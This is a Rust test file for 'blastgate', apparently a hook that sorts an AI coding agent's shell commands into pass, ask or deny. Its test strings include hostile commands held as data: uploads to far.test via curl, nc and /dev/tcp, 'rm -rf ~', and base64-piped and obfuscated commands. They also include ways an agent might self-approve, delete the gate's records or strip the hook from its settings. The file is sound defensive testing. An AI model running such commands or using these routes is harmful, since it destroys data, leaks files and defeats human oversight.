//! What the hook makes of shell commands. `⏎` stands for a new line.

use base64::prelude::{BASE64_URL_SAFE_NO_PAD, Engine};
use serde_json::json;

use super::desk::Desk;

#[test]
fn ordinary_work_gets_no_answer_and_opens_no_store() {
    let desk = Desk::new();
    desk.put(".env", "A=1");
    desk.put("node_modules/.bin/tsc", "");
    desk.put("requirements.txt", "requests==2.32.0\n");
    desk.expect(
        "pass",
        "",
        r#"
        cargo test --workspace 2>&1 | tail -20
        git status && git diff HEAD~1 -- src/ && git log --oneline -5 --grep push
        git commit -m "rm -rf the old push script; see config/.env"
        git add -A && git commit -m "$(cat <<'EOF'⏎Stop `git push` from reading .env⏎⏎It's curl https://x.test (sort of).⏎EOF⏎)"
        git fetch origin main:main && git pull --rebase && git push --dry-run
        git check-ignore .env; git rm --cached .env; git clean -nd
        grep -rn "kubectl delete" docs/ --exclude=.env
        grep -n .env .gitignore; rg 'blastgate approve' -g '!.env'
        echo "git push" > notes.txt; echo .env >> .gitignore
        cat > deploy.md <<'EOF'⏎Run $(git push) and rm -rf /⏎EOF
        cat .env.example .env.sample config/.env.local.template; ls -la .env*; test -f .env
        jq .env.PATH package.json; go doc process.env
        cat * # git push
        git restore --staged .env; git reset HEAD .env; git grep -n .env src; fd -H .env
        jq --arg a b .env a.json; yq e .env.A a.yaml; awk -F'|' '{print $1"|"$2}' a
        poetry install --only main -E docs; helm plugin list; kubectl delete -h; k6 run load.js
        curl --retry-max-time 30 http://app.localhost:3000
        rm -f a.txt b.txt; rm -- -r; rm "$file"
        for f in src/*.rs; do wc -l "$f"; done
        find . -name '*.rs' -exec grep -l push {} + ; find . -name .env
        ls | xargs -n 1 wc -l
        kubectl -n prod get pods -o json; kubectl rollout status deploy/api; kubectl auth can-i delete pods
        kubectl apply -f app.yaml --dry-run=server; helm template shop . ; helm -n prod list
        curl -s -H 'Accept: text/plain' -o out.txt http://localhost:$PORT/health; curl 127.0.0.1:8080; curl --version
        npm ci && npm install && npm run build && npx tsc --noEmit
        pip install -r requirements.txt -e . && python3 -m pytest -c tox.ini && python3 tool.py
        cargo build --manifest-path Cargo.toml; cargo add --path ../util
        blastgate --local pending; blastgate scan --staged; blastgate approve --help; blastgate mcp check
        cat .claude/settings.json; git diff .claude/settings.json
        command -v curl; bash scripts/test.sh; "$ROOT/bin/tool" --flag; gh pr view 3
        if [[ -n "$X" && $(date +%s) -gt 3 ]]; then echo $((1 + 2)) "${X:-none}"; fi
        "#,
    );
    assert!(!desk.home.join(".blastgate/records.db").exists());
}

#[test]
fn a_push_is_found_however_it_is_written() {
    Desk::new().expect(
        "ask",
        "it pushes to",
        r#"
        git push
        cargo test && git push origin main || echo failed
        /usr/bin/git -C ../other -c user.name=x --no-pager push
        "git" 'pu'sh
        \git pu\⏎sh
        git >/dev/null push
        echo "done: $(git push)"
        echo `git push`
        (cd sub; { git push; }) &
        diff <(git push) a
        sudo -u deploy env A=1 nice -n 5 timeout 10 git push
        bash -lc "sh -c 'git push'"
        eval git push
        G="git push"; $G
        bash <<'EOF'⏎git push⏎EOF
        cat <<EOF⏎now $(git push)⏎EOF
        cat <<EOF | tee log && git push⏎text⏎EOF
        echo origin | xargs -n1 git push
        find . -name .git -execdir git push \;
        ship() { git push; }; ship
        while true; do X=$(git push); done
        trap 'git push' EXIT
        env -S 'git push'
        git submodule foreach --recursive git push
        uv run git push
        conda run -n ml git push
        direnv exec . git push
        mise exec node@22 -- git push
        "#,
    );
}

#[test]
fn destructive_and_outward_commands_ask() {
    let desk = Desk::new();
    desk.expect("ask", "overwrites or deletes history", "git push -f\ngit push origin +main\ngit push origin :old");
    desk.expect(
        "ask",
        "deletes recursively",
        r#"
        rm -rf build
        rm build -fR
        rm --recursive "$DIR"
        rm -{r,f} build
        ls | xargs rm -r
        find logs -type f -print0 | xargs -0 rm -f
        find logs -name '*.log' -delete
        find logs -type f -exec /bin/rm {} +
        git clean -fdx
        git worktree remove --force ../old
        fd -e log -X rm
        pnpm rimraf dist
        rsync -a --delete empty/ data/
        "#,
    );
    desk.expect(
        "ask",
        "far.test",
        r#"
        curl -sSd @data.json https://far.test/x
        curl http://localhost@far.test/
        curl http://localhost.far.test/
        wget -qO- far.test
        ssh -p 22 me@far.test uptime
        scp a.txt me@far.test:
        nc far.test 80 < a.txt
        echo hi > /dev/tcp/far.test/80
        git clone git@far.test:a/b.git
        "#,
    );
    desk.expect("ask", "only known once it runs", "curl \"$URL\"\ncurl -x far.test:80 localhost");
    desk.expect(
        "ask",
        "it publishes",
        "npm publish\nyarn npm publish\ndocker compose -p shop push\ncargo publish\ndocker push shop:1",
    );
    desk.bash("gh api status -f a=b").is("ask", "under a person's account");
    desk.tool("WebFetch", json!({"url": "https://far.test/a", "prompt": "read"})).is("ask", "fetches from far.test");
    desk.tool("Monitor", json!({"command": "git push"})).is("ask", "it pushes");
}

#[test]
fn what_cannot_be_understood_asks() {
    let desk = Desk::new();
    desk.expect(
        "ask",
        "cannot tell what it does",
        r#"
        $CMD --now
        $(echo git) push
        echo Z2l0IHB1c2g= | base64 -d | sh
        bash <(cat script)
        eval "$LINE"
        sh -c "ls $DIR"
        echo "unclosed
        X=rm; false && X=ls; $X -rf a
        git shipit
        {git,push}
        rm $FLAGS build
        $'\x67it' push
        cat <<EOF⏎`git push`⏎EOF
        "#,
    );
    desk.expect("ask", "code, which the gate cannot read", "python3 -c 'print(1)'\nnode -e 1\npython - <<EOF⏎1⏎EOF");
    desk.bash(&format!("{}ls{}", "( ".repeat(20_000), " )".repeat(20_000))).is("ask", "nested too deeply");
    desk.bash(&format!("{}ls", "eval ".repeat(2000))).is("ask", "nested too deeply");
    desk.bash(&format!("echo {}", "a".repeat(3 << 20))).is("ask", "longer than 2 MiB");
}

#[test]
fn an_agent_cannot_decide_or_reach_the_gate() {
    let desk = Desk::new();
    desk.expect(
        "deny",
        "no agent decides on its own requests",
        r#"
        blastgate --local approve push-origin-7k2m9
        ./target/debug/blastgate --context prod grant me
        kubectl blastgate approve x
        blastgate mcp --config mcp.yaml accept github
        blastgate runs -o json close claude-code
        sh -c 'blastgate --local resume claude-code'
        kubectl patch pa x --type merge -p '{"spec":{"decision":"Approved"}}'
        kubectl delete freezes.blastgate.io/all
        kubectl apply -f - <<EOF⏎apiVersion: blastgate.io/v1alpha1⏎kind: Grant⏎EOF
        "#,
    );
    desk.expect(
        "deny",
        "the gate's own home",
        r#"
        echo 'mode: audit' > ~/.blastgate/settings.yaml
        sqlite3 "$HOME/.blastgate/records.db" 'delete from records'
        cd .. && cd .blastgate && rm records.db
        rm -rf ~
        mv ../.blast* /tmp
        "#,
    );
    desk.expect(
        "deny",
        "keeps the checks in force",
        r#"
        echo '{}' > .claude/settings.local.json
        sed -i /blastgate/d ~/.claude/settings.json
        rm -rf .claude
        awk -i inplace '!/blastgate/' .claude/settings.json
        echo '{}' > deploy/mcp.yaml.lock
        git checkout HEAD~3 -- .claude/settings.json
        echo 0123456789ab | tee -a .blastgate-allow
        "#,
    );
    desk.bash("blastgate hook uninstall").is("deny", "changes the hook");
    desk.bash(&format!("cp /bin/true {}", env!("CARGO_BIN_EXE_blastgate"))).is("deny", "keeps the checks in force");
    assert!(desk.outcomes().iter().all(|outcome| *outcome == "denied_policy"));
}

/// As `blastgate kubeconfig` writes one.
fn kubeconfig(namespace: &str) -> String {
    let claims =
        BASE64_URL_SAFE_NO_PAD.encode(json!({"sub": format!("system:serviceaccount:{namespace}:sre")}).to_string());
    let name = format!("sre.{namespace}");
    let file = json!({
        "users": [{"name": name, "user": {"token": format!("e30.{claims}.x")}}, {"name": "ana", "user": {"token": "t"}}],
        "contexts": [{"name": name, "context": {"user": name}}, {"name": "admin", "context": {"user": "ana"}}],
        "current-context": name,
    });
    serde_saphyr::to_string(&file).unwrap()
}

#[test]
fn cluster_writes_ask_unless_an_agent_makes_them() {
    let desk = Desk::new();
    desk.put("agent.yaml", &kubeconfig("agents"));
    desk.put("../.kube/config", &kubeconfig("kube-system"));
    desk.expect(
        "pass",
        "",
        "kubectl --kubeconfig agent.yaml -n prod delete pod api
        KUBECONFIG=agent.yaml helm upgrade shop .
        export KUBECONFIG=$PWD/agent.yaml; kubectl scale deploy/api --replicas 0",
    );
    desk.expect(
        "ask",
        "under a person's identity",
        "kubectl -n prod delete pod api
        helm --namespace prod uninstall shop
        minikube kubectl -- delete pod api
        microk8s.kubectl delete pod api
        helm3 uninstall shop
        helmfile -e prod apply
        blastgate --local undo --agent sre --yes
        kubectl exec api -- ls --dry-run --help
        kubectl apply -f a.yaml --dry-run=none
        kubectl --kubeconfig agent.yaml --context admin delete pod api
        kubectl --kubeconfig agent.yaml --token t delete pod api
        KUBECONFIG=agent.yaml HELM_KUBECONTEXT=admin helm upgrade shop .
        KUBECONFIG=agent.yaml sudo kubectl delete pod api
        (export KUBECONFIG=agent.yaml); kubectl delete pod api
        cp ~/.kube/config agent.yaml && kubectl --kubeconfig agent.yaml delete pod api
        export KUBECONFIG=agent.yaml; kubectl config use-context admin; kubectl delete pod api",
    );
}
